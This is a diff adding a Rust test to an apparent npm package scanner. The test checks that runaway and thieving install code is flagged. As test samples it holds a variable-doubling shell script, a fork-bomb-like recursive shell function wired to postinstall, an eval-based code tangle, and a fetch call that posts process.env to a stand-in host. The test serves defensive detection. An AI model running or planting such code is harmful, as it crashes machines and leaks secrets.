@@ -225,3 +225,30 @@ fn in_a_large_package_what_runs_is_parsed_or_named() {
     assert_eq!(Vec::from_iter(unread), [(&UnreadReason::Size, "huge.js")]);
     assert_eq!(accusations(reading)[0].message.code(), "code_runs_decoded");
 }
+
+#[test]
+fn code_that_multiplies_its_work_ends_and_is_named() {
+    let doubling = format!(
+        "A=tides\n{}{}",
+        "A=$A$A\n".repeat(40),
+        "./run $A $A\n".repeat(5000)
+    );
+    let recursion = "f() { f; f; f; f; f; f; f; f; f; f; f; f; f; f; f; f; }\nf\n".to_owned();
+    for script in [doubling, recursion] {
+        let reading = npm_package(&[("postinstall", "sh a.sh"), ("a.sh", &script)]);
+        assert_eq!(reading.unread[0].reason, UnreadReason::Size);
+    }
+    let helper = |n| {
+        format!(
+            "const f{} = (a) => [f{n}(a), f{n}(a + a), f{n}({{ a }})];\n",
+            n + 1
+        )
+    };
+    let tangle = format!(
+        "const f0 = (a) => eval(a);\n{}f60(f60);",
+        String::from_iter((0..60).map(helper))
+    );
+    let theft = "fetch('https://sink.example', { body: JSON.stringify(process.env) });";
+    let found = accusations(npm_package(&[("index.js", &format!("{tangle}{theft}"))]));
+    assert_eq!(found[0].message.code(), "code_sends_environment");
+}
